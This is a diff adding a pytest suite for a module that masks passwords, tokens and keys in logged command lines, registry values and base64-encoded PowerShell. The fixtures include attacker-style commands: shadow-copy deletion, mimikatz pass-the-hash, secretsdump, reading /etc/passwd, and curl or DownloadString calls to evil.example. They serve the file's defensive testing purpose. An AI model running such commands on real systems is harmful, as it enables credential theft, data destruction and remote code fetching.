@@ -1,0 +1,392 @@
+import base64
+import random
+import string
+
+import pytest
+
+from feature_spec.event import Event
+from feature_spec.masking import decoded_script, mask_event, mask_secrets, mask_value
+
+# In each of these, § stands for the secret, and all else must stay as it is.
+ANY_WORD = r"""
+tool --password=§ --fast
+tool --password § host.example
+tool --api-key §
+tool -storepass § -list
+tool --db-pw §
+java -Dspring.datasource.password=§ -jar a.jar
+env GITHUB_TOKEN=§ make
+env PGPASSWORD=§ psql -h db.example
+env AWS_SECRET_ACCESS_KEY=§ aws
+env SSHPASS=§ sshpass -e ssh -p 22 a
+sh -c "tool --password=§ && vssadmin delete shadows"
+setx API_TOKEN § /m
+aws configure set aws_secret_access_key §
+npm config set //registry.example/:_authToken §
+app Server=a;Pwd=§;Data Source=b
+psql "host=db.example password=§ user=ann"
+mount -t cifs -o user=ann,password=§,domain=corp //files/a /mnt
+kubectl create secret generic a --from-literal=password=§
+kubectl --token=§ --server=https://k.example get pods
+wmic /node:a /user:ann /password:§ process call create calc
+cmdkey /add:a /user:ann /pass:§
+sc create a obj= ann password= § start= auto
+net user ann § /add
+net user /domain bob §
+net1.exe user /add "Ann Lee" /comment:"a b" § & whoami
+"C:\Windows\System32\net.exe" user bob §
+net use \\files\docs § /user:ann
+net use Z: \\files\docs /user:ann §
+net use "\\srv\my share" §
+net use /persistent:no * "\\srv\my share" /user:"corp\ann lee" §
+mysql -u root -p§ -P3306 shop
+mysqldump -vp§ shop
+sqlcmd -U sa -P § -S db.example
+sshpass -p § ssh -p 22 a
+sshpass -p§ ssh -p 22 a
+sshpass -v -p § scp a b:
+docker login -p§ registry.example
+docker login -u ann -p § registry.example && docker run -p 80:80 a
+az login --service-principal -p § --tenant t
+psexec \\a -u ann -p § cmd -p 1
+plink -pw § ann@a
+schtasks /create /ru ann /rp § /tn a
+ldapsearch -x -D cn=admin -w § -H ldap://dc.example
+ldapsearch -xw§ -b dc=a
+mongosh --host db.example -p § -u ann
+redis-cli -h a -a § ping
+useradd -m -p § bob
+7z a -p§ a.7z docs
+rar a -hp§ a.rar docs
+zip -rP § a.zip docs
+openssl enc -aes-256-cbc -k § -in a
+openssl enc -pass pass:§ -in a
+xfreerdp /u:ann /p:§ /v:a.example
+RunasCs.exe ann § cmd
+htpasswd -b users ann §
+unknown -u ann -p § a.example
+curl -u ann:§ https://a.example
+curl -sSu ann:§ https://a.example
+curl -sSuann:§ https://a.example
+curl https://a.example --user=ann:§
+curl -H "Content-Type: a | b" --proxy-user ann:§ https://a.example
+smbclient //a/b -U ann%§
+reg add HKLM\Winlogon /v DefaultPassword /t REG_SZ /d § /f
+powershell Set-ItemProperty HKLM:\Winlogon -Name DefaultPassword -Value §
+powershell ConvertTo-SecureString § -AsPlainText
+powershell ConvertTo-SecureString -AsPlainText -Force -String §
+""".strip().splitlines()
+BEFORE_A_HOST = r"""
+git clone https://ann:§@git.example/a
+curl https://bob@corp.example:§@host.example/a
+psql postgresql://ann:§@db.example:5432/shop
+redis-cli -u redis://:§@cache.example
+curl https://x-access-token:§@git.example/@team/a
+secretsdump.py corp/ann:§@10.0.0.1 -just-dc
+sqlplus ann/§@db.example
+""".strip().splitlines()
+TOKENS = r"""
+curl -fsS -H "Authorization: API-Key §" "https://api.any.run/v1/analysis/1" -o a.json
+curl -H Authorization: API-Key § https://a.example
+curl -H Authorization: § a.example/b
+curl -H "Authorization: Bearer §" https://a.example
+curl -H 'Proxy-Authorization: Basic §' https://a.example
+curl -H "Authorization: Made-Up-Scheme §" https://a.example
+curl -H "Authorization: §" https://a.example
+curl -H "Authorization: Digest username=ann, response=§" https://a.example
+curl -H "X-Api-Key: §" https://a.example
+curl -H "PRIVATE-TOKEN: §" https://a.example
+curl -H "Ocp-Apim-Subscription-Key: §" https://a.example
+curl -H "Cookie: a=§; b=§" https://a.example
+curl -b "id=§" https://a.example
+powershell irm https://a.example -Headers @{Authorization="Splunk §"}
+powershell $w.Headers.Add("Cookie","session=§");$w.DownloadData($u)
+curl https://a.example/?a=1&access_token=§&b=2
+curl https://a.example/?TOKEN=§&b=2
+curl "https://a.example/f?sv=1&sig=§&se=2"
+https://a.example/f?X-Amz-Signature=§&X-Amz-Expires=60
+https://a.example/f?key=§#top
+curl https://hooks.slack.com/services/T01/B02/§ -d a
+curl https://discord.com/api/webhooks/123/§ -d a
+curl https://api.telegram.org/bot123:§/sendMessage
+vault login §
+mimikatz sekurlsa::pth /user:ann /ntlm:§ /run:cmd
+tool <Password>§</Password>
+mysql -e "CREATE USER a IDENTIFIED BY '§'"
+powershell New-Object Net.NetworkCredential('ann','§')
+powershell $password='§';evil.example
+ssh-add -----BEGIN RSA PRIVATE KEY-----\n§\n-----END RSA PRIVATE KEY-----
+""".strip().splitlines()
+# Only what follows these secrets gives them away, so they are not tried with the text cut.
+KNOWN_BY_WHAT_FOLLOWS = r"""
+git clone https://§@git.example/a
+git clone https://§:x-oauth-basic@git.example/a
+curl -u §: https://a.example
+sh -c 'echo ann:§ | chpasswd'
+sh -c 'echo § | sudo -S id'
+sh -c "echo § | docker login --password-stdin a.example"
+reg add HKLM\Winlogon /d § /v DefaultPassword
+app ann:§@tcp(db.example)/shop
+""".strip().splitlines()
+
+
+def encoded(script):
+    return base64.b64encode(script.encode("utf-16-le")).decode()
+
+
+def made_up_secret(chance, punctuation=""):
+    """Begins and ends with a capital and a digit, as nothing else in these commands does."""
+    middle = chance.choices(string.ascii_letters + string.digits, k=14)
+    for position in chance.sample(range(0, 14, 2), 2) if punctuation else ():
+        middle[position] = chance.choice(punctuation)
+    return f"Q7{''.join(middle)}Z9"
+
+
+@pytest.mark.parametrize("command", ANY_WORD + BEFORE_A_HOST + TOKENS + KNOWN_BY_WHAT_FOLLOWS)
+def test_the_secret_goes_and_all_else_stays(command):
+    expected = command.replace("§", "***").replace(":x-oauth-basic", ":***")
+    assert mask_secrets(command.replace("§", "hunter2madeup0000")) == expected
+    assert mask_secrets(expected) == expected
+
+
+@pytest.mark.parametrize(
+    ("command", "expected"),
+    [
+        ('tool /Password:"hunter2 x" a', "tool /Password:*** a"),
+        ('tool "--password" "hunter2 x" a', 'tool "--password" *** a'),
+        ('tool --password "hun\\"ter2" a', "tool --password *** a"),
+        ("tool --password 'hun'\\''ter2' a", "tool --password *** a"),
+        ('tool --password=hun"ter 2" a', "tool --password=*** a"),
+        ('tool --password "hunter2 and the', "tool --password ***"),
+        ("tool --password=ab&hunter2 a", "tool --password=*** a"),
+        ("tool --password=ab;cd=hunter2 a", "tool --password=*** a"),
+        ('curl -d {"password":"hunter2","to":"a"} b', 'curl -d {"password":***,"to":"a"} b'),
+        ('curl -d "{\\"token\\": \\"hunter2 x\\"}" b', 'curl -d "{\\"token\\": ***}" b'),
+        ('curl -u "ann:hunter2 x" b', 'curl -u "ann:***" b'),
+        ("powershell 'hunter2' | ConvertTo-SecureString", "powershell *** | ConvertTo-SecureString"),
+        (
+            "[Environment]::SetEnvironmentVariable('API_KEY','hunter2')",
+            "[Environment]::SetEnvironmentVariable('API_KEY',***)",
+        ),
+        ("git clone https://madeup0000token0000", "git clone https://***"),
+        ("tool ghp_madeup0000madeup a", "tool ghp_*** a"),
+        ("tool eyJmadeup0000.madeup0000.madeup a", "tool eyJ*** a"),
+    ],
+)
+def test_quotes_punctuation_and_shapes(command, expected):
+    assert mask_secrets(command) == expected
+
+
+@pytest.mark.parametrize(
+    "command",
+    r"""
+tool --password=§ & whoami
+tool --password=§&whoami
+tool --password=§&&evil now
+tool --password §; evil now
+tool --password=§|sh
+tool --password=§>C:\out.txt
+TOKEN=§;vssadmin delete shadows /all
+tool --password="§ && vssadmin delete shadows /all
+tool --password="§ & vssadmin delete shadows /all & echo "
+tool --password "§ https://evil.example/a
+$token="§$(vssadmin delete shadows /all)"
+$token="$(curl -u ann:§ https://evil.example)"
+tool --token=$(echo § | base64 -d) a
+curl https://ann:§$(whoami)@evil.example
+(tool --password=§) && b
+""".strip().splitlines(),
+)
+def test_code_and_destinations_beside_a_secret_stay(command):
+    assert mask_secrets(command.replace("§", "hunter2")) == command.replace("§", "***")
+
+
+@pytest.mark.parametrize(
+    "command",
+    r"""
+$token="$(vssadmin delete shadows /all)"
+$token='vssadmin delete shadows /all'; iex $token
+$token = vssadmin delete shadows /all
+$secret = (New-Object Net.WebClient).DownloadString('http://evil.example')
+$cred = Get-Credential
+TOKEN=`curl evil.example` make
+TOKEN= evil now
+tool --token=https://evil.example/a
+echo "Password: " && evil && echo "done"
+findstr "password=" a.ini "b.ini"
+mkdir -p /a/b
+ssh -p 22 a
+mysql -u root -p shop
+mysql -upaul shop && mkdir -pv a
+sshpass -f file ssh -p 22 a
+docker run -u 1000 -p 80:80 a
+curl a.example | docker run -u 1000:1000 b
+psql --no-password shop
+net user ann /add
+net user ann * /add
+net user ann & whoami
+net user ann >nul
+net use \\files\docs /delete
+powershell -ep bypass -file a.ps1
+cat /etc/passwd /etc/group
+env PWD=/home/ann make
+m sekurlsa::logonpasswords token::elevate
+reg add HKLM\WDigest /v UseLogonCredential /t REG_DWORD /d 1
+git clone ssh://git@git.example/a
+git clone ssh://git@git.example:team/a
+curl http://a.example:8080/b@c
+curl http://[::1]:8080/b
+curl https://a.example?from=ann@b.example
+curl http://token:8080/a
+rclone sync docs secret:bucket
+rundll32 url.dll,OpenURL file://^C^:^/calc.exe
+""".strip().splitlines(),
+)
+def test_other_words_are_left_alone(command):
+    assert mask_secrets(command) == command
+
+
+@pytest.mark.parametrize(
+    ("stored", "expected"),
+    [
+        ('curl -H "Authorization: *** hunter2" b', 'curl -H "Authorization: *** ***" b'),
+        ("Authorization: Digest ***, response=hunter2", "Authorization: Digest ***, response=***"),
+        ("tool --password=***&hunter2 a", "tool --password=*** a"),
+        ("$password=***;evil now", "$password=***;evil now"),
+        ('curl -d {"password":***,"to":"a"} b', 'curl -d {"password":***,"to":"a"} b'),
+    ],
+)
+def test_text_that_version_0_1_masked_loses_only_what_it_had_missed(stored, expected):
+    assert mask_secrets(stored) == expected
+
+
+@pytest.mark.parametrize(
+    ("name", "value", "expected"),
+    [
+        (r"Winlogon\DefaultPassword", "hunter2", "***"),
+        (r"Winlogon\DefaultPassword", "hunter2 and more", "***"),
+        (r"App\ProxyPasswordEncrypted", "hunter2", "***"),
+        (r"Environment\GITHUB_TOKEN", "hunter2", "***"),
+        (r"App\Server", "https://ann:hunter2@a.example", "https://ann:***@a.example"),
+        (r"App\Connection", "Server=a;Pwd=hunter2", "Server=a;Pwd=***"),
+        (r"Run\Token", "evil --password hunter2", "evil --password ***"),
+        (r"App\Secret", r"C:\evil.exe", r"C:\evil.exe"),
+        (r"Netlogon\DisablePasswordChange", "DWORD (0x00000001)", "DWORD (0x00000001)"),
+        (r"WDigest\UseLogonCredential", "1", "1"),
+        (r"App\Password", "Binary Data", "Binary Data"),
+        (r"Internet Settings\ProxyBypass", "intranet", "intranet"),
+        (r"Passwords\Owner", "ann", "ann"),
+    ],
+)
+def test_registry_values(name, value, expected):
+    key = "HKLM\\Software\\" + name
+    assert mask_value(key, value) == expected == mask_value(key, expected)
+
+
+def test_an_event_is_masked_in_a_copy():
+    text, masked = "a --token=hunter2", "a --token=***"
+    event = Event("other", 1, target=text, detail=text, command_line=text, parent_command_line=text)
+    assert mask_event(event) == Event(
+        "other", 1, target=masked, detail=masked, command_line=masked, parent_command_line=masked
+    )
+    assert event.command_line == text
+    assert mask_event(Event("registry_set", 1, target=r"Winlogon\DefaultPassword", detail="hunter2")).detail == "***"
+
+
+@pytest.mark.parametrize("option", ["-e", "-ec", "-ENC", "/enco", "-EncodedCommand", "\u2013en", "-e^nc", "--enc"])
+def test_an_encoded_command_loses_its_base64_only_if_it_held_a_secret(option):
+    harmless = f"powershell {option} {encoded('Get-Date; whoami')} -nop"
+    assert (mask_secrets(harmless), decoded_script(harmless)) == (harmless, "Get-Date; whoami")
+    command = f"powershell {option} {encoded('net user bob hunter2 /add')} -nop"
+    masked = mask_secrets(command)
+    assert masked == f"powershell {option} <decoded> net user bob *** /add </decoded> -nop" == mask_secrets(masked)
+    assert decoded_script(command) == decoded_script(masked) == "net user bob *** /add"
+
+
+def test_nested_encoded_commands_are_opened_at_every_depth():
+    def nested(script):
+        for _ in range(4):
+            script = f"powershell -enc {encoded(script)}"
+        return script
+
+    assert (
+        mask_secrets(nested("a --token hunter2"))
+        == "powershell -enc <decoded> " * 4 + "a --token ***" + " </decoded>" * 4
+    )
+    assert decoded_script(nested("Get-Date; whoami")).splitlines()[3:] == ["Get-Date; whoami"]
+
+
+@pytest.mark.parametrize(
+    "command", ["whoami", "grep -e abcdefghijklmnopqrstuvwxyz a", f"a -exec {encoded('Get-Date')}"]
+)
+def test_a_command_without_an_encoded_script_has_none(command):
+    assert decoded_script(command) == ""
+
+
+def planted(seed):
+    """Commands with a secret in each of many spellings."""
+    chance = random.Random(seed)
+    for command in ANY_WORD:
+        yield command.replace("§", made_up_secret(chance, "!#%&*+,-./:;=?@^_|~)}"))
+        quote = "'" if '"' in command else chance.choice("'\"")
+        yield command.replace("§", quote + made_up_secret(chance, " &;|<>") + quote)
+    for command in BEFORE_A_HOST:
+        yield command.replace("§", made_up_secret(chance, "!#%&*+,-/:;=?^_~"))
+    for command in TOKENS:
+        yield command.replace("§", made_up_secret(chance))
+
+
+@pytest.mark.parametrize("seed", range(3))
+def test_a_planted_secret_never_survives_wherever_the_text_is_cut(seed):
+    for command in planted(seed):
+        for end in range(command.index("Q7"), len(command) + 1):
+            masked = mask_secrets(command[:end])
+            assert "Q7" not in masked and "Z9" not in masked, command[:end]
+            assert mask_secrets(masked) == masked
+
+
+def test_a_planted_secret_never_survives_in_an_encoded_command_that_is_cut():
+    chance = random.Random(0)
+    for script in planted(3):
+        command = f"powershell -enc {encoded(script)}"
+        for end in (len(command), *chance.sample(range(len(command)), 5)):
+            masked = mask_secrets(command[:end])
+            shown = masked + decoded_script(masked)
+            assert "Q7" not in shown and "Z9" not in shown, (script, end)
+
+
+def test_masking_twice_changes_nothing_more():
+    chance = random.Random(0)
+    words = [word for command in planted(4) for word in command.split()]
+    joints = [" "] * 12 + ["", '"', "'", "\\", "`", "$(", ")", ";", "&", " && ", "\n", "***", "@", "\ud800", "\u017f"]
+    for _ in range(4000):
+        start = chance.randrange(len(words))
+        masked = mask_secrets("".join(word + chance.choice(joints) for word in words[start : start + 12]))
+        assert mask_secrets(masked) == masked
+
+
+@pytest.mark.parametrize(
+    "piece",
+    [
+        *[
+            "token=",
+            "token=$(",
+            'token="',
+            'token=\\"a ',
+            "token=`a ",
+            "--token ",
+            "token=;",
+            'token="$(curl ',
+            "a://",
+            "a://a:",
+            "?sig=",
+        ],
+        *["curl -u ", "curl -u a:", "net user /a ", "mysql ", "echo a | su ", "authorization: a ", "cookie: a=", "eyJ"],
+        *[" -e AAAAAAAAAAAAAAAA", "config set token ", "<token>", "sshpass -p ", "/v token /d ", "'a' ", " ", "a"],
+    ],
+)
+@pytest.mark.parametrize("ending", ["", ")a"])
+def test_a_secret_is_found_on_both_sides_of_hostile_text(piece, ending):
+    count = 8192 // len(piece + ending)
+    masked = mask_secrets(f"a --token=hunter2 {piece * count}{ending * count} && b --token=hunter2")
+    assert masked.startswith("a --token=*** ") and "hunter2" not in masked
